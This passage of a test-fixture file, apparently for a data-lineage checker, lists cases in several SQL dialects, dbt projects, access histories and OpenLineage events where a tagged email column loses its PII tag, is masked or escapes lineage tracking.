        {"eventType": "COMPLETE", "eventTime": "2026-12-21T11:00:00Z", "run": {"runId": "tidy"}, "job": {"namespace": "n", "name": "tidy", "facets": {}}, "inputs": [], "outputs": [{"namespace": "postgres://staging:5432", "name": "dw.x", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "DROP"}}}]}
a dbt project's own ref() leaves out the database:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/macros/ref.sql: |
      {% macro ref(name) %}{{ return(builtins.ref(name).replace_path(database=none)) }}{% endmacro %}
    p/models/a.sql: |
      {{ config(tags=['pii']) }} select id, email from shop.customers
    p/models/b.sql: |
      select email from {{ ref('a') }}
an access history of one row:
  rule: gap
  files:
    ah.jsonl: |
      {"query_start_time": "2026-12-21 10:00:00", "user_name": "ANA", "direct_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "base_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "objects_modified": [{"objectDomain": "Table", "objectName": "DB.DW.X", "columns": [{"columnName": "EMAIL", "directSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}], "baseSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}]}]}]}
a dbt project's own ref() names another schema:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/macros/ref.sql: |
      {% macro ref() %}{% do return(builtins.ref(varargs[0], version=kwargs.get('v')).replace_path(schema='dev')) %}{% endmacro %}
    p/models/a.sql: |
      {{ config(tags=['pii']) }} select id, email from shop.customers
    p/models/b.sql: |
      select email from {{ ref('a') }}
an incremental model masks a column that its old rows hold:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='incremental') }} select id, email from shop.customers
  then:
    - p/models/m.sql: |
        {{ config(materialized='incremental') }} select id, '***' as email from shop.customers
    - p/models/n.sql: |
        select 1 as one
an incremental model takes a column from another source:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='incremental') }} select id, email from shop.customers
  then:
    - p/models/m.sql: |
        {{ config(materialized='incremental') }} select id, email from demo.people
the view before an incremental model masks a column:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/stg.sql: |
      {{ config(materialized='ephemeral') }} select id, email from shop.customers
    p/models/m.sql: |
      {{ config(materialized='incremental') }} select * from {{ ref('stg') }}
  then:
    - p/models/stg.sql: |
        {{ config(materialized='ephemeral') }} select id, length(email) as email from shop.customers
the model before an incremental one is replaced by another:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/stg.sql: |
      {{ config(materialized='ephemeral') }} select id, email from shop.customers
    p/models/m.sql: |
      {{ config(materialized='incremental') }} select id, email from {{ ref('stg') }}
  then:
    - p/models/stg.sql: |
        select 1 as one
      p/models/m.sql: |
        {{ config(materialized='incremental') }} select id, null as email from shop.customers
a tag on a schema whose name two databases have:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      alter schema dw set tag pii = 'yes';
      create table prod.dw.x as select email from shop.customers;
      create table sand.dw.x as select email from shop.customers;
a tag on a schema of the session's database:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      use database prod;
      alter schema dw set tag pii = 'yes';
      create table sand.dw.x as select email from shop.customers;
a tag on a database that is named like the copy's schema:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      alter database dw set tag pii = 'yes';
      create table dw.x as select email from shop.customers;
Databricks calls a schema a database:
  dialect: databricks
  rule: gap
  files:
    job.sql: |
      use catalog main;
      alter database gold set tags ('pii' = 'yes');
      create table gold.pub.x as select email from shop.customers;
the access history drops the tag itself:
  dialect: snowflake
  rule: unmatched-tag
  files:
    ah.jsonl: |
      {"query_start_time": "2026-12-21 10:00:00", "user_name": "ANA", "direct_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "base_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "objects_modified": [{"objectDomain": "Table", "objectName": "DB.DW.X", "columns": [{"columnName": "EMAIL", "directSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}], "baseSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}]}]}]}
      {"query_start_time": "2026-12-21 10:30:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "Table", "objectName": "DB.DW.X", "operationType": "ALTER", "properties": {"tags": {"SAND.T.PII": {"subOperationType": "ADD", "tagValue": "yes"}}}}}
  then:
    - later.jsonl: |
        {"query_start_time": "2026-12-21 11:00:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "Tag", "objectName": "SAND.T.PII", "operationType": "DROP", "properties": {}}}
a log drops a tag that a script set:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      alter table dw.x set tag sand.t.pii = 'yes';
  then:
    - log.csv: |
        query_text,start_time
        drop tag sand.t.pii,2026-12-21 10:00
a schema's clone names its original in its properties:
  dialect: snowflake
  rule: gap
  files:
    ah.jsonl: |
      {"query_start_time": "2026-12-21 10:00:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "Schema", "objectName": "DB.BAK", "operationType": "CREATE", "properties": {"createdFrom": {"objectDomain": "Schema", "objectName": "DB.SHOP"}}}}
    columns.csv: |
      asset,column
      db.shop.customers,email
an event tags a namesake on another server:
  dialect: postgres
  rule: unmatched-tag
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "copy"}, "job": {"namespace": "n", "name": "copy", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x"}]}
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T11:00:00Z", "run": {"runId": "tag"}, "job": {"namespace": "n", "name": "tag", "facets": {}}, "inputs": [], "outputs": [{"namespace": "postgres://staging:5432", "name": "dw.x", "facets": {"tags": {"tags": [{"key": "pii", "value": "true"}]}}}]}
a materialized view is only refreshed after its SQL changes:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='materialized_view') }} select id, email from shop.customers
  then:
    - p/models/m.sql: |
        {{ config(materialized='materialized_view') }} select id from shop.customers
a custom materialization masks a column:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='insert_by_period') }} select id, email from shop.customers
  then:
    - p/models/m.sql: |
        {{ config(materialized='insert_by_period') }} select id, '***' as email from shop.customers
a snapshot ignores on_schema_change:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/snapshots/s.sql: |
      {% snapshot s %}{{ config(unique_key='id', strategy='check', check_cols='all', on_schema_change='sync_all_columns') }} select id, email from shop.customers {% endsnapshot %}
  then:
    - p/snapshots/s.sql: |
        {% snapshot s %}{{ config(unique_key='id', strategy='check', check_cols='all', on_schema_change='sync_all_columns') }} select id from shop.customers {% endsnapshot %}
an incremental model is disabled, and comes back masked:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='incremental') }} select id, email from shop.customers
  then:
    - p/models/m.sql: |
        {{ config(enabled=false) }} select 1 as one
    - p/models/m.sql: |
        {{ config(materialized='incremental') }} select id, '***' as email from shop.customers
an incremental model once packed whole rows:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='incremental') }} select object_construct(*) as doc from shop.customers
  then:
    - p/models/m.sql: |
        {{ config(materialized='incremental') }} select object_construct('id', id) as doc from shop.customers
a macro that an incremental model calls starts to mask:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='incremental') }} select {{ show('email') }} as email from shop.customers
    p/macros/show.sql: |
      {% macro show(c) %}{{ c }}{% endmacro %}
  then:
    - p/macros/show.sql: |
        {% macro show(c) %}length({{ c }}){% endmacro %}
Oracle drops a column's annotation:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.x (email varchar2(200) annotations (PII));
      insert into dw.x select email from shop.customers;
      alter table dw.x modify (email annotations (drop PII));
Oracle drops a table's annotation:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.x (email varchar2(200)) annotations (PII);
      insert into dw.x select email from shop.customers;
      alter table dw.x annotations (drop if exists PII);
the extended property that classified a copy is dropped:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      select email into dw.x from shop.customers;
      go
      exec sp_addextendedproperty 'sys_sensitivity_label_name', 'PII', 'schema', 'dw', 'table', 'x', 'column', 'email';
      go
      exec sp_dropextendedproperty 'sys_sensitivity_label_name', 'schema', 'dw', 'table', 'x', 'column', 'email';
      go
the extended property that classified a copy is changed:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      select email into dw.x from shop.customers;
      go
      exec sp_addextendedproperty 'sys_sensitivity_label_name', 'PII', 'schema', 'dw', 'table', 'x', 'column', 'email';
      go
      exec sp_updateextendedproperty 'sys_sensitivity_label_name', 'Public', 'schema', 'dw', 'table', 'x', 'column', 'email';
      go
an overwrite of a table that a storage handler keeps:
  dialect: hive
  rule: gap
  files:
    job.sql: |
      create table dw.x (k string, v string) stored by 'org.apache.hadoop.hive.hbase.HBaseStorageHandler';
      insert into dw.x select id, email from shop.customers;
      insert overwrite table dw.x select 'total', 'none';
a write through another input's view, after it was renamed and named back:
  dialect: postgres
  rule: blind-spot
  files:
    v.sql: |
      create table dw.t (email text);
      create view dw.v as select * from dw.t;
  then:
    - r.sql: |
        alter table dw.v rename to w;
        alter table dw.w rename to v;
    - job.sql: |
        insert into dw.v (email) select email from shop.customers;
        create table dw.w (id int);
a dbt project is renamed as its incremental model masks:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='incremental') }} select id, email from shop.customers
  then:
    - p/dbt_project.yml: |
        name: q
      p/models/m.sql: |
        {{ config(materialized='incremental') }} select id, '***' as email from shop.customers
an incremental model loses the hook that filled a column:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='incremental', post_hook='update {{ this }} t set v = c.email from shop.customers c where c.id = t.id') }} select id, null as v from shop.customers
  then:
    - p/models/m.sql: |
        {{ config(materialized='incremental') }} select id, null as v from shop.customers
a table model that keeps its own rows masks a column:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='table') }} select id, email from shop.customers union select id, email from {{ this }}
  then:
    - p/models/m.sql: |
        {{ config(materialized='table') }} select id, '***' as email from shop.customers union select id, email from {{ this }}
the access history drops a tagged column, and adds it again:
  dialect: snowflake
  rule: unmatched-tag
  files:
    ah.jsonl: |
      {"query_start_time": "2026-12-21 08:00:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "Table", "objectName": "DB.DW.X", "operationType": "ALTER", "properties": {"columns": {"EMAIL": {"tags": {"G.T.PII": {"subOperationType": "ADD", "tagValue": "yes"}}}}}}}
      {"query_start_time": "2026-12-21 09:00:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "Table", "objectName": "DB.DW.X", "operationType": "ALTER", "properties": {"columns": {"EMAIL": {"subOperationType": "DROP"}}}}}
      {"query_start_time": "2026-12-21 09:30:00", "user_name": "ANA", "direct_objects_accessed": [], "base_objects_accessed": [], "objects_modified": [], "object_modified_by_ddl": {"objectDomain": "Table", "objectName": "DB.DW.X", "operationType": "ALTER", "properties": {"columns": {"EMAIL": {"subOperationType": "ADD"}}}}}
      {"query_start_time": "2026-12-21 10:00:00", "user_name": "ANA", "direct_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "base_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "EMAIL"}]}], "objects_modified": [{"objectDomain": "Table", "objectName": "DB.DW.X", "columns": [{"columnName": "EMAIL", "directSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}], "baseSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}]}]}]}
a tag whose review is pending:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
    more.csv: |
      Table,Column,Tag,Review Status
      dw.x,email,PII,Pending
an incremental model's star starts to leave a column out:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    more.csv: |
      asset,column,tag
      crm.people,email,PII
    p/models/m.sql: |
      {{ config(materialized='incremental') }} select * from crm.people
  then:
    - p/models/m.sql: |
        {{ config(materialized='incremental') }} select * exclude email from crm.people
a log drops a tag that a script set by its bare name:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      alter table dw.x set tag pii = 'yes';
  then:
    - log.csv: |
        query_text,start_time
        drop tag sand.t.pii,2026-12-21 10:00
a dbt hook that filled an archive is removed:
  rule: lost-lineage
  dialect: snowflake
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(post_hook='insert into audit.x (v) select email from shop.customers') }} select id from shop.customers
  then:
    - p/models/m.sql: |
        select id from shop.customers
a dbt hook that fills an archive now writes NULL:
  rule: lost-lineage
  dialect: snowflake
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(post_hook='insert into audit.x (id, v) select id, email from shop.customers') }} select id from shop.customers
  then:
    - p/models/m.sql: |
        {{ config(post_hook='insert into audit.x (id, v) select id, null from shop.customers') }} select id from shop.customers
a script that appends starts to mask:
  dialect: postgres
  files:
    job.sql: |
      insert into dw.t (id, email) select id, email from shop.customers;
  then:
    - job.sql: |
        insert into dw.t (id, email) select id, null from shop.customers;
  rule: lost-lineage
a script that appends stops writing the column:
  dialect: postgres
  files:
    job.sql: |
      insert into dw.t (id, email) select id, email from shop.customers;
  then:
    - job.sql: |
        insert into dw.t (id) select id from shop.customers;
  rule: lost-lineage
a script that appends is pointed at another table:
  dialect: postgres
  files:
    job.sql: |
      insert into dw.t (id, email) select id, email from shop.customers;
  then:
    - job.sql: |
        insert into dw.u (id) select id from shop.customers;
  rule: lost-lineage
a script that fills a table of its folder's schema starts to mask:
  dialect: postgres
  files:
    r/a_schema.sql: |
      create table dw.t (id int, email text);
    r/load.sql: |
      insert into dw.t (id, email) select id, email from shop.customers;
  then:
    - r/load.sql: |
        insert into dw.t (id, email) select id, length(email) from shop.customers;
  rule: lost-lineage
a script that replaces one day starts to mask:
  dialect: postgres
  files:
    job.sql: |
      delete from dw.t where id > 5;
      insert into dw.t (id, email) select id, email from shop.customers;
  then:
    - job.sql: |
        delete from dw.t where id > 5;
        insert into dw.t (id, email) select id, null from shop.customers;
  rule: lost-lineage
a table that is made only if it is missing starts to mask:
  dialect: postgres
  files:
    job.sql: |
      create table if not exists dw.t as select id, email as email from shop.customers;
  then:
    - job.sql: |
        create table if not exists dw.t as select id, null as email from shop.customers;
  rule: lost-lineage
a merge turns from the address to a count:
  dialect: postgres
  files:
    job.sql: |
      insert into dw.t (id, email) select id, email from shop.customers;
  then:
    - job.sql: |
        insert into dw.t (id, email) select id, count(email) from shop.customers group by id;
  rule: lost-lineage
a view that another feed's script appends from starts to mask:
  dialect: postgres
  files:
    more.sql: |
      insert into dw.t (id, email) select id, email from dw.v;
    job.sql: |
      create or replace view dw.v as select id, email as email from shop.customers;
  then:
    - job.sql: |
        create or replace view dw.v as select id, null as email from shop.customers;
  rule: lost-lineage
a view that an incremental model reads starts to mask:
  dialect: postgres
  files:
    p/dbt_project.yml: |
      name: p
    p/models/t.sql: |
      {{ config(materialized='incremental') }} select id, email from dw.v
    job.sql: |
      create or replace view dw.v as select id, email as email from shop.customers;
  then:
    - job.sql: |
        create or replace view dw.v as select id, null as email from shop.customers;
  rule: lost-lineage
a dbt table becomes incremental as it drops the column:
  dialect: postgres
  files:
    p/dbt_project.yml: |
      name: p
    p/models/t.sql: |
      {{ config(materialized='table') }} select id, email from shop.customers
  then:
    - p/models/t.sql: |
        {{ config(materialized='incremental') }} select id from shop.customers
  rule: lost-lineage
a dbt table masks and keeps its own old rows:
  dialect: postgres
  files:
    p/dbt_project.yml: |
      name: p
    p/models/t.sql: |
      {{ config(materialized='table') }} select id, email from shop.customers
  then:
    - p/models/t.sql: |
        {{ config(materialized='table') }} select id, 'x' as email from shop.customers union all select id, email from {{ this }}
  rule: lost-lineage
the access history tags a temporary namesake of the copy:
  rule: unmatched-tag
  dialect: snowflake
  files:
    t.csv: |
      TAG_DATABASE,TAG_SCHEMA,TAG_ID,TAG_NAME,TAG_VALUE,OBJECT_DATABASE,OBJECT_SCHEMA,OBJECT_ID,OBJECT_NAME,OBJECT_DELETED,DOMAIN,COLUMN_ID,COLUMN_NAME
      GOV,TAGS,1,PII,yes,PROD,SHOP,1,CUSTOMERS,,COLUMN,,EMAIL
    a.csv: |
      QUERY_ID,QUERY_START_TIME,USER_NAME,DIRECT_OBJECTS_ACCESSED,BASE_OBJECTS_ACCESSED,OBJECTS_MODIFIED,OBJECT_MODIFIED_BY_DDL
      q1-0,2025-03-01 10:00:00,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 10, ""columns"": [{""columnName"": ""EMAIL"", ""columnId"": 1}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 10, ""columns"": [{""columnName"": ""EMAIL"", ""columnId"": 1}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.DW.CONTACTS"", ""objectId"": 20, ""columns"": [{""columnName"": ""EMAIL"", ""columnId"": 2, ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 10, ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 10, ""columnName"": ""EMAIL""}]}]}]","{""objectDomain"": ""Table"", ""objectName"": ""PROD.DW.CONTACTS"", ""objectId"": 20, ""operationType"": ""CREATE"", ""properties"": {}}"
      q1-1,2025-03-01 10:01:00,ETL,[],[],[],"{""objectDomain"": ""Table"", ""objectName"": ""PROD.DW.CONTACTS"", ""objectId"": 77, ""operationType"": ""CREATE"", ""properties"": {}}"
      q1-2,2025-03-01 10:02:00,ETL,[],[],[],"{""objectDomain"": ""Table"", ""objectName"": ""PROD.DW.CONTACTS"", ""objectId"": 77, ""operationType"": ""ALTER"", ""properties"": {""tags"": {""GOV.TAGS.PII"": {""subOperationType"": ""ADD"", ""objectId"": {""value"": 1}, ""tagValue"": {""value"": ""yes""}}}}}"
an event tags the copy, and a later event's SQL replaces it:
  rule: unmatched-tag
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "564c3b4b-b6f4-56d0-bf58-c219cb74573a"}, "job": {"namespace": "etl", "name": "a"}, "inputs": [{"namespace": "snowflake://o-a", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "snowflake://o-a", "name": "dw.contacts", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/F.json", "tags": [{"key": "PII", "value": "true", "source": "USER", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/F.json", "fields": {"id": {"inputFields": [{"namespace": "snowflake://o-a", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": [{"namespace": "snowflake://o-a", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-03T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "f49d08b0-58e9-59fb-a8b7-631305ce20fd"}, "job": {"namespace": "etl", "name": "b", "facets": {"sql": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/SQLJobFacet.json", "query": "create or replace table dw.contacts as select id, email from shop.customers"}}}, "inputs": [{"namespace": "snowflake://o-a", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "snowflake://o-a", "name": "dw.contacts", "facets": {"columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/F.json", "fields": {"id": {"inputFields": [{"namespace": "snowflake://o-a", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": [{"namespace": "snowflake://o-a", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a mapping sheet says Group By of a key that the result shows:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,transformation
      shop.customers,id,dw.per_email,n,Aggregate
      shop.customers,email,dw.per_email,email,Group By
a MySQL log only prepares a DROP:
  rule: gap
  dialect: mysql
  files:
    log.csv: |
      event_time,thread_id,command_type,query
      2025-01-01 01:00:00,1,Query,create table dw.t as select email from shop.customers
      2025-01-01 02:00:00,1,Prepare,drop table dw.t
Postgres dumps a schema as XML:
  rule: blind-spot
  dialect: postgres
  files:
    j.sql: |
      create table dw.dump as select schema_to_xml('shop', true, false, '') as doc;
Postgres dumps a database as XML:
  rule: blind-spot
  dialect: postgres
  files:
    j.sql: |
      create table dw.dump as select database_to_xml(true, false, '') as doc;
the view of a ledger table:
  rule: gap
  dialect: tsql
  files:
    j.sql: |
      create table dw.x (id int, email varchar(200)) with (system_versioning=on (history_table=dw.x_hist), ledger=on (ledger_view=dw.x_ledger)); insert dw.x select id,email from shop.customers;
    t2.csv: |
      asset,column,tag
      dw.x,email,PII
      dw.x_hist,email,PII
an Oracle materialized view log:
  rule: gap
  dialect: oracle
  files:
    j.sql: |
      create materialized view log on shop.customers with rowid, sequence (email) including new values;
a copy in set_sql_header:
  rule: gap
  dialect: snowflake
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      {% call set_sql_header(config) %} create or replace table dw.keep as select email from shop.customers; {% endcall %} select 1 as one
a copy in an after_commit hook:
  rule: gap
  dialect: postgres
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      {{ config(materialized='table', post_hook=after_commit('create table dw.bk as select * from {{ this }}')) }} select id,email from {{ source('shop','customers') }}
    p/models/m.yml: |
      version: 2
      models:
      - name: m
        columns:
        - name: email
          tags: [pii]
an event's SQL has a star, and its facet one column:
  rule: gap
  dialect: postgres
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "producer": "https://x/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "a", "name": "j", "facets": {"sql": {"query": "insert into dw.x select c.* from shop.customers c"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "db.shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "db.dw.x", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "db.shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
an event's SQL packs whole rows, and its facet names one column:
  rule: gap
  dialect: postgres
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "producer": "https://x/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "a", "name": "j", "facets": {"sql": {"query": "insert into dw.x(id,doc) select id, to_jsonb(c) from shop.customers c"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "db.shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "db.dw.x", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "doc", "type": "text"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "db.shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "doc": {"inputFields": [{"namespace": "postgres://db:5432", "name": "db.shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
events drop and make a table that a script tagged:
  rule: unmatched-tag
  dialect: snowflake
  files:
    j.sql: |
      create table dw.x as select id, email from shop.customers; alter table dw.x modify column email set tag gov.t.pii='y';
  then:
    - e.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2026-12-22T10:00:00Z", "producer": "https://x/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000002"}, "job": {"namespace": "a", "name": "d", "facets": {}}, "inputs": [], "outputs": [{"namespace": "snowflake://acme", "name": "db.dw.x", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "DROP"}}}]}
        {"eventType": "COMPLETE", "eventTime": "2026-12-23T10:00:00Z", "producer": "https://x/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000003"}, "job": {"namespace": "a", "name": "j", "facets": {}}, "inputs": [{"namespace": "snowflake://acme", "name": "db.shop.customers", "facets": {}}], "outputs": [{"namespace": "snowflake://acme", "name": "db.dw.x", "facets": {"columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "snowflake://acme", "name": "db.shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "lifecycleStateChange": {"lifecycleStateChange": "CREATE"}}}]}
an event's SQL unsets a script's tag:
  rule: unmatched-tag
  dialect: snowflake
  files:
    j.sql: |
      create table dw.x as select id, email from shop.customers; alter table dw.x modify column email set tag gov.t.pii='y';
  then:
    - e.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2026-12-23T10:00:00Z", "producer": "https://x/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000003"}, "job": {"namespace": "a", "name": "j", "facets": {"sql": {"query": "alter table db.dw.x modify column email unset tag gov.t.pii"}}}, "inputs": [], "outputs": [{"namespace": "snowflake://acme", "name": "db.dw.x", "facets": {}}]}
a script tags a table that dbt replaces:
  rule: unmatched-tag
  dialect: snowflake
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      {{ config(materialized='table', schema='dw') }} select id,email from {{ source('shop','customers') }}
    once.sql: |
      alter table dw.m modify column email set tag gov.t.pii='y';
a sheet's mask only replaces the at sign:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,c,mask,"replace(email,'@',' at ')"
a sheet's mask only removes spaces:
  rule: gap
  dialect: snowflake
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,c,mask,"regexp_replace(email,'\s','')"
a sheet says that the tag is not in the warehouse:
  rule: unmatched-tag
  files:
    j.sql: |
      create table dw.x as select id, email from shop.customers
    t2.csv: |
      asset,column,tag,tagged_in_warehouse
      dw.x,email,PII,No
Postgres decodes its log into a table:
  dialect: postgres
  files:
    job.sql: |
      create table dw.x as select data from pg_logical_slot_get_changes('s', null, null);
  rule: blind-spot
SQL Server's log is kept in a table:
  dialect: tsql
  files:
    job.sql: |
      select * into dw.x from sys.fn_dblog(null, null);
  rule: blind-spot
the unnamed view of a ledger table:
  dialect: tsql
  files:
    job.sql: |
      create table dw.x (email varchar(200)) with (ledger = on (append_only = on));
      insert dw.x select email from shop.customers;
    more.csv: |
      asset,column,tag
      dw.x,email,PII
  rule: gap
RETURNING gives the old value:
